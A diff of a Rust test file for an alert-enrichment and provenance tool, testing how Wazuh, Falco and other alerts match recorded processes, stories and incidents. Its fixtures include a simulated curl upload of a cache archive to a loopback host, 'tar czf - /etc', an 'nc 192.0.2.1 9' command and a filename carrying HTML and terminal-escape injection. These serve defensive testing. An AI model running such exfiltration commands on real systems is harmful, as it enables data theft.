@@ -1,9 +1,8 @@
-//! From alerts to matches, stories and incidents.
-
-use std::fs;
+//! Tests the way from an alert to its match, story and incident: each sender's format, malformed
+//! and early alerts, the grouping into incidents, and the story's narrative.
 
 use backtrail_graph::Time;
-use backtrail_tests::{Scene, Server, on_both_catalogs, wait_until};
+use backtrail_tests::{DEMO_LOG, Fixture, Response, Server, on_both_catalogs, wait_until};
 use serde_json::{Value, json};
 
 on_both_catalogs!(
@@ -11,61 +10,59 @@ on_both_catalogs!(
     alerts_with_one_root_cause_become_one_incident,
 );
 
-pub const DEMO: &str = concat!(env!("CARGO_MANIFEST_DIR"), "/../packaging/scripts/demo.btl");
 const HOST: &str = "web1.example.org";
 
-/// The demo's upload, the archive that it sent, and its connection.
+/// The nodes of the demo's incident that alerts can be about: the `curl` process, the archive that
+/// it sent, and its connection.
 struct Demo {
     curl: Value,
     archive: Value,
     upload: Value,
 }
 
-fn demo(scene: &Scene) -> Demo {
-    scene.run(&["import", "--host", HOST, DEMO]);
-    let curl = scene.json(&["search", "exe:curl", "arg:.cache"])["nodes"][0].clone();
+/// Imports the demo's recording for `HOST`, and looks up its nodes.
+fn import_demo(fixture: &Fixture) -> Demo {
+    fixture.run(&["import", "--host", HOST, DEMO_LOG]);
+    let curl = fixture.json(&["search", "exe:curl", "arg:.cache"])["nodes"][0].clone();
     Demo {
         curl,
-        archive: scene.search("file:.cach*").remove(0),
-        upload: scene.search("net:127.0.0.3").remove(0),
+        archive: fixture.search("file:.cach*").remove(0),
+        upload: fixture.search("net:127.0.0.3").remove(0),
     }
-}
-
-fn enrich(scene: &Scene, alert: &Value) -> Value {
-    fs::write(scene.path("alert.json"), alert.to_string()).unwrap();
-    scene.json(&["enrich", "alert.json"])
 }
 
 #[test]
 fn a_dash_among_wazuhs_arguments_is_an_argument() {
-    let scene = Scene::default();
-    demo(&scene);
+    let fixture = Fixture::default();
+    import_demo(&fixture);
     let execve = json!({"a0": "tar", "a1": "czf", "a2": "-", "a3": "/etc"});
     let alert = json!({"agent": {"name": HOST}, "rule": {"level": 7, "description": "Archive"},
         "data": {"audit": {"execve": execve}}});
-    assert_eq!(enrich(&scene, &alert)["alert"]["command"], "tar czf - /etc");
+    assert_eq!(fixture.enrich(&alert)["alert"]["command"], "tar czf - /etc");
 }
 
+/// Parses a JSON time, and moves it by so many seconds.
 fn shifted(time: &Value, seconds: i64) -> Time {
-    Time(
-        Time::parse(time.as_str().unwrap(), Time::MIN)
-            .unwrap()
-            .0
-            .strict_add_signed(seconds * 1_000_000_000),
-    )
+    let Time(nanos) = Time::parse(time.as_str().unwrap(), Time::MIN).unwrap();
+    Time(nanos.strict_add_signed(seconds * 1_000_000_000))
 }
 
-fn end(text: &Value) -> (&str, u16) {
+/// Splits `ADDRESS:PORT`.
+fn parse_endpoint(text: &Value) -> (&str, u16) {
     let (address, port) = text.as_str().unwrap().split_once(':').unwrap();
     (address, port.parse().unwrap())
 }
 
+/// Each alert is 45 seconds late, and several name the host without its domain.
 #[test]
 fn an_alert_of_each_format_finds_its_subject_despite_skew_and_a_short_name() {
-    let scene = Scene::default();
-    let Demo { curl, archive, upload } = &demo(&scene);
-    let (time, pid, path) = (shifted(&curl["start"], 45), &curl["pid"], &archive["path"]);
-    let ((from, from_port), (to, to_port)) = (end(&upload["local"]), end(&upload["remote"]));
+    let fixture = Fixture::default();
+    let Demo { curl, archive, upload } = &import_demo(&fixture);
+    let time = shifted(&curl["start"], 45);
+    let pid = &curl["pid"];
+    let path = &archive["path"];
+    let (from, from_port) = parse_endpoint(&upload["local"]);
+    let (to, to_port) = parse_endpoint(&upload["remote"]);
     let command = format!("curl -sST .cache {to}:{to_port}");
     let seconds = time.0 as f64 / 1e9;
     let alerts = [
@@ -121,22 +118,23 @@ fn an_alert_of_each_format_finds_its_subject_despite_skew_and_a_short_name() {
         ("backtrail", curl, json!({"time": time, "sha256": curl["sha256"], "command": command})),
     ];
     for (format, subject, alert) in alerts {
-        let enriched = enrich(&scene, &alert);
-        let (best, story) = (&enriched["matches"][0], &enriched["story"]);
+        let enriched = fixture.enrich(&alert);
+        let best = &enriched["matches"][0];
+        let story = &enriched["story"];
         assert_eq!(
             json!([enriched["alert"]["format"], best["id"]]),
             json!([format, subject["id"]]),
             "{enriched}"
         );
         assert!(best["confidence"].as_f64().unwrap() > 0.5 && best["reason"].is_string(), "{best}");
-        let words = story["words"].to_string();
+        let narrative = story["words"].to_string();
         for expected in
             ["received data from 127.0.0.2", "sent data to 127.0.0.3", "customers.csv", "update.sh"]
         {
-            assert!(words.contains(expected), "{format} lacks {expected}: {words}");
+            assert!(narrative.contains(expected), "{format} lacks {expected}: {narrative}");
         }
     }
-    let text = scene.run(&["enrich", "alert.json"]);
+    let text = fixture.run(&["enrich", "alert.json"]);
     assert!(
         text.contains("sent before")
             && text.contains("What left the host:")
@@ -147,12 +145,13 @@ fn an_alert_of_each_format_finds_its_subject_despite_skew_and_a_short_name() {
 
 #[test]
 fn an_alert_that_matches_nothing_is_told_why() {
-    let scene = Scene::default();
+    let fixture = Fixture::default();
     assert!(
-        enrich(&scene, &json!({"pid": 1}))["reason"].as_str().unwrap().contains("no recording")
+        fixture.enrich(&json!({"pid": 1}))["reason"].as_str().unwrap().contains("no recording")
     );
-    let Demo { curl, upload, .. } = &demo(&scene);
-    let (time, pid) = (&curl["start"], &curl["pid"]);
+    let Demo { curl, upload, .. } = &import_demo(&fixture);
+    let time = &curl["start"];
+    let pid = &curl["pid"];
     for (alert, expected) in [
         (json!({"host": "web1.example.net", "pid": pid}), "no recorded host has the name"),
         (json!({"time": shifted(time, 3600), "pid": pid}), "runs from"),
@@ -164,7 +163,7 @@ fn an_alert_that_matches_nothing_is_told_why() {
         (json!({"time": time, "path": "/nowhere"}), "the path /nowhere"),
         (json!({"class_uid": 2004}), "names no process"),
     ] {
-        let enriched = enrich(&scene, &alert);
+        let enriched = fixture.enrich(&alert);
         assert!(enriched["matches"] == json!([]) && enriched["story"].is_null(), "{enriched}");
         assert!(enriched["reason"].as_str().unwrap().contains(expected), "{enriched}");
     }
@@ -172,9 +171,9 @@ fn an_alert_that_matches_nothing_is_told_why() {
 
 #[test]
 fn a_malformed_alert_names_its_field_and_spoils_no_other() {
-    let scene = Scene::default();
-    let server = Server::start(&scene);
-    let post = |body: &str| server.get("alerts", &["--data-binary", body]).1;
+    let fixture = Fixture::default();
+    let server = Server::start(&fixture);
+    let post = |body: &str| server.post("alerts", body).body;
     for (body, field) in [
         (r#"{"rule": "x", "output_fields": {"proc.pid": "many"}}"#, "output_fields.proc.pid"),
         (r#"{"output_fields": {}}"#, "rule"),
@@ -203,20 +202,22 @@ fn a_malformed_alert_names_its_field_and_spoils_no_other() {
     assert_eq!(secret["alert"]["command"], "mysql --password=[redacted] -e 'select 1'");
 }
 
-fn an_early_alert_survives_a_crash_and_is_matched_once_its_events_come(scene: &Scene) {
-    let (server, sensor) = (Server::start(scene), scene.token("falco", "sensor"));
+fn an_early_alert_survives_a_crash_and_is_matched_once_its_events_come(fixture: &Fixture) {
+    let server = Server::start(fixture);
+    let sensor = fixture.create_token("falco", "sensor");
     let alert = json!({"title": "Upload", "host": "agent-7", "destination": "127.0.0.3"});
-    let (status, receipt) = server.call(&sensor, "POST", "/api/v1/alerts", Some(&alert));
+    let Response { status, body: receipt, .. } =
+        server.request(&sensor, "POST", "/api/v1/alerts", Some(&alert));
     assert_eq!(status, 200);
     drop(server);
 
-    let (server, route) =
-        (Server::start(scene), format!("alerts/{}", receipt["id"].as_str().unwrap()));
-    assert_eq!(server.get(&route, &[]).1["status"], "waiting");
-    server.send("PUT", &format!("hosts/{HOST}"), &json!({"aliases": ["agent-7"]}));
-    let Demo { upload, .. } = demo(scene);
-    wait_until("it is matched", || server.get(&route, &[]).1["status"] == "matched");
-    let stored = server.send("PATCH", &route, &json!({"verdict": "malicious"}));
+    let server = Server::start(fixture);
+    let route = format!("alerts/{}", receipt["id"].as_str().unwrap());
+    assert_eq!(server.get(&route, &[]).body["status"], "waiting");
+    server.request_ok("PUT", &format!("hosts/{HOST}"), &json!({"aliases": ["agent-7"]}));
+    let Demo { upload, .. } = import_demo(fixture);
+    wait_until("the alert is matched", || server.get(&route, &[]).body["status"] == "matched");
+    let stored = server.request_ok("PATCH", &route, &json!({"verdict": "malicious"}));
     assert_eq!(
         json!([stored["story"]["roots"][0], stored["verdict"]]),
         json!([upload["id"], "malicious"])
@@ -224,86 +225,92 @@ fn an_early_alert_survives_a_crash_and_is_matched_once_its_events_come(scene: &S
     let link = format!("{}/?target=id:{}&view=story", server.url, upload["id"].as_str().unwrap());
     assert!(stored["link"].as_str().unwrap().starts_with(&link));
 
-    let again = server.call(&sensor, "POST", "/api/v1/alerts", Some(&alert)).1;
+    let again = server.request(&sensor, "POST", "/api/v1/alerts", Some(&alert)).body;
     assert_eq!(
         json!([again["id"], again["duplicate"], again["matches"], again["story"]]),
         json!([receipt["id"], true, [], null])
     );
-    assert_eq!(server.send("POST", "alerts", &alert)["verdict"], "malicious");
-    let count = |query| server.get(query, &[]).1["alerts"].as_array().unwrap().len();
+    assert_eq!(server.request_ok("POST", "alerts", &alert)["verdict"], "malicious");
+    let count = |query| server.get(query, &[]).body["alerts"].as_array().unwrap().len();
     assert_eq!(["alerts", "alerts?verdict=open", "alerts?status=matched"].map(count), [1, 0, 1]);
 }
 
-fn alerts_with_one_root_cause_become_one_incident(scene: &Scene) {
-    let Demo { archive, .. } = demo(scene);
+fn alerts_with_one_root_cause_become_one_incident(fixture: &Fixture) {
+    let Demo { archive, .. } = import_demo(fixture);
     for script in ["cat a > one", "cat b > two", "cat one two > both"] {
-        scene.record_shell(&[], script);
+        fixture.record_shell(&[], script);
     }
-    let server = Server::start(scene);
+    let server = Server::start(fixture);
     let incident = |alert: Value| {
-        server.send("POST", "alerts", &alert)["incident"].as_str().unwrap().to_owned()
+        server.request_ok("POST", "alerts", &alert)["incident"].as_str().unwrap().to_owned()
     };
-    let of_file = |name| incident(json!({"title": name, "path": scene.path(name)}));
+    let incident_of_file = |name| incident(json!({"title": name, "path": fixture.path(name)}));
     let theft = incident(json!({"path": archive["path"]}));
     assert_eq!(incident(json!({"exe": "rm"})), theft);
-    let (one, two) = (of_file("one"), of_file("two"));
+    let one = incident_of_file("one");
+    let two = incident_of_file("two");
     assert!(one != two && one != theft);
-    assert_eq!(of_file("both"), one);
-    let merged = server.get(&format!("incidents/{two}"), &[]).1;
+    // An alert whose story has the causes of two incidents merges them.
+    assert_eq!(incident_of_file("both"), one);
+    let merged = server.get(&format!("incidents/{two}"), &[]).body;
     assert_eq!(
         json!([merged["id"], merged["title"], merged["alert_count"]]),
         json!([one, "one", 3])
     );
-    assert_eq!(server.get("incidents", &[]).1["incidents"].as_array().unwrap().len(), 2);
+    assert_eq!(server.get("incidents", &[]).body["incidents"].as_array().unwrap().len(), 2);
 }
 
+/// Two unrelated commands read `a`. Neither that, nor an alert that matches `a` only weakly, may
+/// merge their incidents.
 #[test]
 fn a_file_that_all_read_ties_no_incidents_and_a_resent_alert_keeps_its_story() {
-    let scene = Scene::default();
+    let fixture = Fixture::default();
     let [one, two] = ["one", "two"].map(|name| {
-        scene.record_shell(&[], &format!("cat a > {name}"));
-        json!({"path": scene.path(name)})
+        fixture.record_shell(&[], &format!("cat a > {name}"));
+        json!({"path": fixture.path(name)})
     });
-    let [first, second] = [&one, &two].map(|alert| enrich(&scene, alert));
-    let weak = enrich(&scene, &json!({"path": scene.path("a"), "command": "nc 192.0.2.1 9"}));
+    let [first, second] = [&one, &two].map(|alert| fixture.enrich(alert));
+    let weak = fixture.enrich(&json!({"path": fixture.path("a"), "command": "nc 192.0.2.1 9"}));
     let found = &weak["matches"][0];
     assert!(found["confidence"].as_f64() < Some(0.6), "{found}");
     assert!(found["reason"].as_str().unwrap().contains("no recorded process"));
 
-    scene.record_shell(&[], "rm one; cat b > one");
-    let [again, other] = [&one, &two].map(|alert| enrich(&scene, alert));
+    fixture.record_shell(&[], "rm one; cat b > one");
+    let [again, other] = [&one, &two].map(|alert| fixture.enrich(alert));
     assert_eq!((&again["story"], &other["story"]), (&first["story"], &second["story"]));
     assert_ne!(again["incident"], other["incident"]);
 
-    let firing = |print| json!({"labels": {"alertname": "x"}, "fingerprint": print});
-    let both = enrich(&scene, &json!({"alerts": [firing("1"), firing("2")]}));
+    // Alertmanager's alerts are distinct if their fingerprints are, even with the same labels.
+    let firing = |fingerprint| json!({"labels": {"alertname": "x"}, "fingerprint": fingerprint});
+    let both = fixture.enrich(&json!({"alerts": [firing("1"), firing("2")]}));
     assert_eq!(both["alerts"][1]["duplicate"], false);
 }
 
 #[test]
-fn words_say_what_they_leave_out() {
-    let scene = Scene::default();
+fn the_narrative_says_what_it_leaves_out() {
+    let fixture = Fixture::default();
+    // The script makes more sends and refused connections than a narrative lists.
     let script = "import os, socket
 for _ in range(13): socket.socket(type=socket.SOCK_DGRAM).sendto(b'x', ('127.0.0.9', 9))
 open('old', 'w').close(); os.rename('old', 'new'); os.seteuid(65534)
 for _ in range(26): socket.socket().connect_ex(('127.0.0.9', 9))";
-    scene.run(&["record", "--", "/usr/bin/python3", "-ISc", script]);
-    let text = scene.run(&["story", "arg:seteuid"]);
-    for words in
+    fixture.run(&["record", "--", "/usr/bin/python3", "-ISc", script]);
+    let text = fixture.run(&["story", "arg:seteuid"]);
+    for phrase in
         ["in the end as nobody", "earlier refusal(s)", "/new (once ", "that led out are folded"]
     {
-        assert!(text.contains(words), "{words}: {text}");
+        assert!(text.contains(phrase), "{phrase}: {text}");
     }
 }
 
 #[test]
 fn hostile_names_stay_text_in_a_story() {
-    let scene = Scene::default();
-    scene.record_shell(
+    let fixture = Fixture::default();
+    fixture.record_shell(
         &[],
         r#"cat a > "$(printf '``<img src=x>[a](b)\n# c\033[2J')"; cat ./\`* > out"#,
     );
-    let markdown = scene.run(&["story", "out", "--format", "markdown"]);
+    let markdown = fixture.run(&["story", "out", "--format", "markdown"]);
     assert!(markdown.contains(r"/``<img src=x>[a](b)\x0a# c\x1b[2J ```"), "{markdown}");
-    assert!(!markdown.contains("\n# c") && !scene.run(&["story", "out"]).contains('\x1b'));
+    assert!(!markdown.contains("\n# c") && !fixture.run(&["story", "out"]).contains('\x1b'));
 }
